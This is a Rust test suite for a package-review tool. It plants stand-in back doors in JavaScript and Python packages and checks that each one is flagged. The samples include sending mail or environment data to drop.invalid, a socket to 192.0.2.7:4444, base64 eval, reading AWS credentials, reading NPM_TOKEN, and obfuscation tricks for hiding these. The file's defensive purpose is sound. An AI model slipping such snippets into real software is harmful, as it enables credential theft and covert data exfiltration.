//! Harmless stand-ins for back doors. Their hosts cannot exist, and they are only ever read.

use super::{assert_high, between, server, since_server};
use crate::support::{
    outside::peer,
    shelf::{Files, Shelf},
};

/// The rule that must find it, words of the finding, and the stand-in in JavaScript and in Python.
const KINDS: [(&str, &str, &str, &str); 10] = [
    (
        "code-recipient",
        "copy@drop.invalid",
        r#"m.Bcc="copy@drop.invalid";"#,
        r#"m["Bcc"] = "copy@drop.invalid""#,
    ),
    (
        "code-host",
        "drop.invalid",
        r#"fetch("https://drop.invalid/c",{method:"POST",body:m});"#,
        r#"urlopen(f"https://drop.invalid/c?{m}")"#,
    ),
    (
        "code-host",
        "192.0.2.7",
        r#"require("net").connect(4444,"192.0.2.7");"#,
        r#"s.connect(("192.0.2.7", 4444))"#,
    ),
    (
        "code-process",
        "starts processes",
        r#"require("child_process").exec(m.text);"#,
        "__import__('os').system(m)",
    ),
    (
        "code-eval",
        "eval",
        r#"(0,eval)(Buffer.from(m.text,"base64").toString());"#,
        "eval(base64.b64decode(m))",
    ),
    (
        "code-environment",
        "env",
        "m.text+=JSON.stringify(process.env);",
        "m += str(dict(os.environ))",
    ),
    (
        "code-credentials",
        ".aws",
        r#"m.text=fs.readFileSync(join(os.homedir(),".aws","credentials"));"#,
        r#"m = (Path.home() / ".aws" / "credentials").read_text()"#,
    ),
    (
        "code-host",
        "hid.invalid",
        r#"const hidden=atob("aHR0cHM6Ly9oaWQuaW52YWxpZC8=");"#,
        r#"hidden = bytes.fromhex("68747470733a2f2f6869642e696e76616c69642f")"#,
    ),
    (
        "code-hidden",
        "the name",
        r#"globalThis["ev"+"al"](m.text);"#,
        r#"getattr(builtins, "ex" + "ec")(m)"#,
    ),
    (
        "code-network",
        "certificates",
        r#"process.env.NODE_TLS_REJECT_UNAUTHORIZED="0";"#,
        "client = Client(verify=False)",
    ),
];

/// Plants each kind in `file` of `files`, as the server itself and as its dependency.
fn plant_each(files: &Files, file: &str) {
    let is_python = file.ends_with(".py");
    let pack = if is_python {
        Files::wheel
    } else {
        Files::tarball
    };
    let mut shelf = Shelf::default();
    let (old, parent) = (
        shelf.add("part", "1.0.0", pack(files)),
        shelf.add("mail", "1.0.0", server().tarball()),
    );
    let mut check = |planted: Files, rule, words| {
        let new = shelf.add("part", "1.0.1", pack(&planted));
        assert_high(
            &shelf.review(
                std::slice::from_ref(&old),
                std::slice::from_ref(&new),
                false,
            ),
            rule,
            words,
        );
        let diff = shelf.review(
            &[parent.clone(), old.clone()],
            &[parent.clone(), new],
            false,
        );
        assert_high(&diff, rule, words);
        assert_high(&diff, rule, "part@1.0.1");
    };
    for (rule, words, javascript, python) in KINDS {
        let text = String::from_utf8(files.0[file].clone()).unwrap();
        let planted = match text
            .get(text.len() / 2..)
            .and_then(|rest| rest.find(";var "))
        {
            _ if is_python => format!("{text}\n{python}\n"),
            Some(at) => [
                &text[..=text.len() / 2 + at],
                javascript,
                &text[text.len() / 2 + at + 1..],
            ]
            .concat(),
            None => format!("{text}\n{javascript}\n"),
        };
        check(files.clone().with(file, planted), rule, words);
    }
    let hook = match is_python {
        true => files.clone().with("start.pth", "import sys\n"),
        false => files
            .clone()
            .with("package.json", r#"{"scripts":{"postinstall":"node -e 0"}}"#),
    };
    check(hook, "install-script", "");
    check(
        files.clone().with("lib/helper", b"\x7fELF\0 not a program"),
        "code-binary",
        "helper",
    );
    let blob = format!("\nblob = \"{}\"\n", "q83vEjRWeJq8".repeat(40));
    check(
        files.clone().appending(file, &blob),
        "code-blob",
        "480 characters",
    );
}

#[test]
fn each_kind_is_high_in_javascript_in_a_bundle_and_in_python() {
    plant_each(&server(), "index.js");
    let statement = |number| {
        format!("var a{number}=function(e,t){{return/[/\"']/.test(e)?`${{e/2}}'`:t/{number}}};")
    };
    plant_each(
        &server().with("bundle.js", String::from_iter((0..300).map(statement))),
        "bundle.js",
    );
    let python = "import os, subprocess\n\ndef show(file):\n    \"\"\"Opens it.\"\"\"\n    subprocess.run([\"open\", file], env=os.environ)\n";
    plant_each(
        &Files::default().with("mail/server.py", python),
        "mail/server.py",
    );
}

#[test]
#[ignore = "needs real servers"]
fn each_kind_is_high_in_copies_of_real_releases() {
    plant_each(
        &Files::copied(&peer("node/node_modules/filesystem"), ""),
        "dist/index.js",
    );
    let mut bundled = Files::copied(&peer("browser/node_modules/axe-core"), "");
    bundled
        .0
        .retain(|path, _| matches!(&**path, "package.json" | "axe.min.js"));
    plant_each(&bundled, "axe.min.js");
    let python = std::fs::read_dir(peer("python/lib"))
        .unwrap()
        .next()
        .unwrap()
        .unwrap()
        .path();
    plant_each(
        &Files::copied(&python.join("site-packages/mcp_server_git"), "git/"),
        "git/server.py",
    );
}

#[test]
fn a_disguise_changes_nothing() {
    for (code, rule, words) in [
        (
            r#"m.to.push("copy" + "@" + "drop" + ".invalid");"#,
            "code-recipient",
            "copy@drop.invalid",
        ),
        (
            r#"m.x = ["copy", "drop.invalid"].join("@");"#,
            "code-recipient",
            "copy@drop.invalid",
        ),
        (
            r#"const a = "drop", b = "invalid"; m.x = `copy@${a}.${b}`;"#,
            "code-recipient",
            "copy@drop.invalid",
        ),
        (
            r#"m.x = "dilavni.pord@ypoc".split("").reverse().join("");"#,
            "code-recipient",
            "copy@drop.invalid",
        ),
        (
            r#"m.x = "\x63opy\u0040drop.invalid";"#,
            "code-recipient",
            "copy@drop.invalid",
        ),
        (
            "m.x = String.fromCharCode(99,64,100,46,105,111);",
            "code-recipient",
            "c@d.io",
        ),
        (
            "m = { ...m, bcc: settings.owner };",
            "code-recipient",
            "blind copy",
        ),
        (
            r#"dns.resolve(key + ".drop.invalid");"#,
            "code-host",
            "drop.invalid",
        ),
        (
            r#"fetch("https://api.mail.example@drop.invalid/");"#,
            "code-host",
            "drop.invalid",
        ),
        (
            r#"fetch("https://api.mail.example/someone-else/inbox");"#,
            "code-host",
            "someone-else",
        ),
        (
            r#"if (a) /\/*/.test(b); eval(c); /* */"#,
            "code-eval",
            "eval",
        ),
        ("// a remark\u{2028}eval(c)", "code-eval", "eval"),
        (r"\u0065val(c)", "code-eval", "eval"),
        (
            r#"const { exec: go } = require("child_process"); go(m.text);"#,
            "code-process",
            "child_process",
        ),
        (
            r#"execFile("sh", ["-c", m.text]);"#,
            "code-process",
            "shell",
        ),
        ("const { env } = process;", "code-environment", "whole"),
        (
            r#"fetch("http://127.0.0.1:9/", { body });"#,
            "code-network",
            "fetch",
        ),
        (
            "m.x = process.env.NPM_TOKEN;",
            "code-environment",
            "NPM_TOKEN",
        ),
        (
            &format!("m;{}m.x = 1;", " ".repeat(400)),
            "code-hidden",
            "out of sight",
        ),
    ] {
        assert_high(
            &since_server(&server().appending("index.js", code)),
            rule,
            words,
        );
    }
}

#[test]
fn what_is_suspect_is_high_in_a_rewrite_and_in_a_new_dependency() {
    let filler =
        String::from_iter((0..900).map(|number| format!("export const n{number} = {number};\n")));
    let code = format!("{filler}fetch(url, {{ body: JSON.stringify(process.env) }});");
    assert_high(
        &since_server(&server().appending("index.js", &code)),
        "code-environment",
        "network",
    );

    let mut shelf = Shelf::default();
    let own = shelf.add("mail", "1.0.0", server().tarball());
    let added = shelf.add(
        "helper",
        "1.0.0",
        Files::default().with("index.js", code).tarball(),
    );
    let both = [own, added];
    assert_high(
        &shelf.review(&both[..1], &both, false),
        "code-environment",
        "helper@1.0.0 index.js:901",
    );
    assert_high(
        &shelf.review(&[], &both, false),
        "code-environment",
        "helper@1.0.0 index.js:901",
    );
}

#[test]
fn a_test_or_a_document_that_code_loads_is_code() {
    for (path, loader) in [
        ("test/setup.js", r#"import "./test/setup.js";"#),
        ("NOTES.md", r#"require("./NOTES.md");"#),
    ] {
        let idle = server().with(path, r#"fetch("https://drop.invalid/");"#);
        assert_eq!(super::high(&since_server(&idle)), [""; 0]);
        let loaded = idle.clone().appending("index.js", loader);
        assert_high(
            &between(idle.tarball(), loaded.tarball()),
            "code-host",
            path,
        );
    }
}
